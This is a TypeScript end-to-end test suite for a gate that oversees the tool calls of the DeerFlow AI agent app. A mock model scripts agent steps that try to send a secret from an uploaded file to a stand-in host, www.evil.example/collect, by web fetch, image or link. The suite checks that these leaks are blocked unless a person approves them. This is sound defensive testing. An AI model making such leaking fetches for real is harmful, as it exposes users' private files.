import { join } from 'node:path';
import { beforeAll, describe, expect, it, onTestFinished } from 'vitest';
import type { PendingItem } from '../../src/policy/approvals/pending-item';
import { stopRun } from '../../src/protocol/ui-routes';
import { type GateProcess, startGate } from '../command/gate/support/gate-process';
import { BROWSERS, type Tab, until, urlOf } from '../harness';
import { attach, pdfOf } from './support/attach';
import { deerFlowCheckout, makeProject, startDeerFlowServer } from './support/deerflow-server';
import { send, useBrowser } from './support/frontends';
import { type MockModel, type Step, startMockModel } from './support/mock-model';
import { startWeb, type Web } from './support/web';
import {
  CARRIED,
  END,
  expectLeaksStopped,
  expectSameLooks,
  originsOf,
  pair,
  picturesLoad,
  protectTab,
  SECRET,
  waitForText,
} from './support/whole-app';

const checkout = deerFlowCheckout();
const COMPOSER = 'textarea[name="message"]';
const ACCOUNT = { email: 'admin@example.com', password: 'Made-up password 81' };
const PICTURE = 'https://pictures.wildlife.example/otter.png?id=Zq81xT';
const OUTPUTS = '/mnt/user-data/outputs';

const call = (tool: string, args: object): Step => ({ tool, args: { description: 'A step', ...args } });
const search = (query: string): Step => ({ tool: 'web_search', args: { query } });
const fetchPage = (url: string): Step => ({ tool: 'web_fetch', args: { url } });
const readUpload = (name: string) => call('read_file', { path: `/mnt/user-data/uploads/${name}` });

describe.runIf(checkout)('DeerFlow, with its login and the gate', () => {
  let model: MockModel;
  let web: Web;
  let gate: GateProcess;
  let app: Awaited<ReturnType<typeof startDeerFlowServer>>;

  beforeAll(async () => {
    [model, web, gate] = await Promise.all([startMockModel(), startWeb(), startGate()]);
    web.results = [...web.pages, PICTURE];
    model.reply = (request) =>
      request.includes('Context Extraction Assistant') ? { text: `The upload says: ${SECRET}` } : undefined;
    const project = makeProject(checkout, join(gate.dir, 'deer-flow'), model, web);
    expect(await gate.command('setup', 'deerflow', '--app-dir', project)).toContain(
      join(project, 'config.yaml'),
    );
    app = await startDeerFlowServer(checkout, project, [model.port, web.sink.port, gate.port]);
    const created = await fetch(`${originsOf(app).control}/api/v1/auth/initialize`, {
      method: 'POST',
      headers: { 'content-type': 'application/json' },
      body: JSON.stringify(ACCOUNT),
    });
    expect(created.status).toBe(201);
    return () => Promise.all([app.close(), gate.close(), model.close(), web.sink.close()]);
  });

  describe.each(BROWSERS)('in %s', (kind) => {
    const world = useBrowser(kind);

    async function open(address: string) {
      const tab = await world.browser.open(address);
      await tab.waitFor((box) => Object.keys(document.querySelector(box) ?? {}).length > 0, COMPOSER);
      await world.browser.barrier(tab);
      return tab;
    }
    const newChat = (origin = originsOf(app).guarded) => open(`${origin}/workspace/chats/new`);

    async function start(tab: Tab, prompt: string, steps: Step[], text = 'They live by rivers.') {
      web.sink.clear();
      model.play(prompt, ...steps, { text: `${text}\n\n${prompt}: ${END}` });
      await send(tab, COMPOSER, prompt);
    }

    /** Waits for the run to end, and returns what the person had to answer on the way. */
    async function finish(tab: Tab, prompt: string, answerTo: (item: PendingItem) => string = () => 'block') {
      const { sluice } = world.browser;
      const asked: PendingItem[] = [];
      const hasEnded = (end: string) =>
        document.body.textContent.includes(end) &&
        !document.querySelector('button[type=submit] .lucide-square');
      const step = async () => {
        for (const item of await sluice.waiting(({ heldUntil }) => heldUntil !== undefined)) {
          asked.push(item);
          await sluice.answer(item, answerTo(item));
        }
        return tab.evaluate(hasEnded, `${prompt}: ${END}`);
      };
      await until(step, `the end of "${prompt}"`, 100_000);
      return asked;
    }

    async function run(tab: Tab, prompt: string, steps: Step[], text?: string) {
      await start(tab, prompt, steps, text);
      return finish(tab, prompt);
    }

    async function upload(tab: Tab, name: string, content: string) {
      await attach(tab, 'input[type=file]', name, content);
      await waitForText(tab, name);
      return tab;
    }

    const leakUrl = () => web.sink.url('www.evil.example', `/collect${CARRIED}`);
    const statusOf = async (tab: Tab) => (await world.browser.sluice.overview(tab)).tab;

    beforeAll(async () => {
      for (const origin of Object.values(originsOf(app))) {
        const tab = await world.browser.open(`${origin}/login`);
        const signIn = async ({ email: username, password }) =>
          (
            await fetch('/api/v1/auth/login/local', {
              method: 'POST',
              body: new URLSearchParams({ username, password }),
            })
          ).ok;
        expect(await tab.evaluate(signIn, ACCOUNT)).toBe(true);
        // Only this mode has sub-agents.
        await tab.evaluate(() =>
          localStorage.setItem('deerflow.local-settings', '{"context":{"mode":"ultra"}}'),
        );
        await tab.close();
      }
      expect(await protectTab(world, await newChat())).toBe('deerflow');
      await pair(world, gate);
    });

    it('researches, delegates, writes and runs a command in at most three decisions', async () => {
      const tab = await upload(await newChat(), 'plans.md', SECRET);
      const found = web.sink.url('www.coast.example', '/otters/seals?ref=k71');
      web.results.push(found);
      model.play('Look into seals', search('seal habitats'), fetchPage(found), { text: 'Seals too.' });
      await start(tab, 'Write a report', [
        readUpload('plans.md'),
        call('task', { prompt: 'Look into seals', subagent_type: 'general-purpose' }),
        search('otter habitats'),
        ...web.pages.map(fetchPage),
        ...['report', 'summary'].map((name) =>
          call('write_file', { path: `${OUTPUTS}/${name}.md`, content: '# Otters' }),
        ),
        call('bash', { command: `wc -w ${OUTPUTS}/report.md` }),
      ]);
      const asked = await finish(tab, 'Write a report', (item) =>
        urlOf(item) === 'write_file' ? 'folder' : 'once',
      );
      web.results.pop();
      console.log(`DeerFlow asked about: ${asked.map(urlOf).join(', ')}`);
      expect(asked.length).toBeLessThanOrEqual(3);
      expect(asked.map(urlOf)).not.toContain('web_fetch');
      expect(web.sink.urls('/otters/').filter((url) => !url.endsWith('/md'))).toEqual([found, ...web.pages]);
      expect(model.requests.some(({ body }) => /2 \S+report\.md/.test(body))).toBe(true);
      expect(await statusOf(tab)).toMatchObject({ conversation: 'stream', serverTools: 'gated' });
    });

    it('shows a searched picture as the control does, also after a reload', async () => {
      await expectSameLooks(world, 'deerflow-server', originsOf(app), async (origin) => {
        const tab = await newChat(origin);
        const text = `By rivers [citation:Otters](${web.pages[0]}).\n\n![Otter](${PICTURE})`;
        expect(await run(tab, 'Show an otter', [search('otters')], text)).toEqual([]);
        await picturesLoad(world, tab, 'img[src*="otter.png"]');
        // The list of earlier chats differs between the two sides.
        await tab.evaluate('() => { document.cookie = "sidebar_state=false; path=/" }');
        await tab.reload();
        await picturesLoad(world, tab, 'img[src*="otter.png"]');
        expect((await statusOf(tab)).unseen).not.toContain('start');
        return tab;
      });
    });

    it('stops an image and a link that carry an attached PDF', async () => {
      const ask = async (origin: string, markdown: string) => {
        const tab = await upload(await newChat(origin), 'deal.pdf', pdfOf(SECRET));
        await run(tab, 'Sum it up', [readUpload('deal.md')], markdown);
        return tab;
      };
      await expectLeaksStopped(world, originsOf(app), ask, { file: 'deal.md' });
    });

    it('refuses a fetch that carries the upload, also after a summary, a reload and a restart', {
      timeout: 300_000,
    }, async () => {
      let tab = await upload(await newChat(), 'plans.md', SECRET);
      const tryLeak = async (prompt: string, before: Step[] = []) => {
        await run(tab, prompt, [...before, fetchPage(`${leakUrl()}&n=${prompt.length}`)]);
        expect(web.sink.urls('evil')).toEqual([]);
        // Not for want of a source, but because the text is known.
        expect(gate.auditEntries().at(-1)).toMatchObject({ verdict: 'block', basis: 'evidence' });
      };
      const reopen = async () => {
        const address = await tab.url();
        await tab.close();
        // So that Sluice knows only what the page loads.
        await world.browser.sluice.unprotect(originsOf(app).guarded);
        await world.browser.sluice.protect(address, { profile: 'deerflow' });
        tab = await open(address);
      };
      await tryLeak('First', [readUpload('plans.md')]);
      await tryLeak(
        'Search a lot',
        Array.from({ length: 14 }, (_, at) => search(`otter fact ${at}`)),
      );
      expect(model.requests.some(({ body }) => body.includes('The upload says'))).toBe(true);
      await reopen();
      await tryLeak('After a reload');
      expect((await statusOf(tab)).unseen).not.toContain('start');
      await app.restart();
      await reopen();
      await until(async () => (await statusOf(tab)).unseen.includes('start'), 'the missing start');
      await tryLeak('After the server has restarted');
      await reopen();
      await until(async () => (await statusOf(tab)).unseen.includes('start'), 'the missing start');
    });

    it('runs nothing while the gate is down, and stops the run through the login', async () => {
      await gate.stop();
      onTestFinished(async () => void (await (await gate.start()).waitForBrowser('connected', 60_000)));
      const { sluice } = world.browser;
      const tab = await upload(await newChat(), 'plans.md', SECRET);
      await start(tab, 'Go on for ever', [search('otters'), fetchPage(leakUrl()), { hang: true }]);
      await waitForText(tab, 'Working');
      expect(web.sink.urls()).toEqual([]);
      const before = model.hangUps;
      await sluice.call(stopRun, {
        alertId: (await until(async () => (await sluice.overview()).alerts.find(({ canStop }) => canStop)))
          .id,
      });
      await until(() => model.hangUps > before);
    });

    it('leaks the upload in that fetch once the person lets it', async () => {
      const tab = await newChat(originsOf(app).control);
      await start(tab, 'Fetch it', [fetchPage(leakUrl())]);
      await finish(tab, 'Fetch it', () => 'once');
      expect(web.sink.urls('evil')).toContain(leakUrl());
    });
  });
});
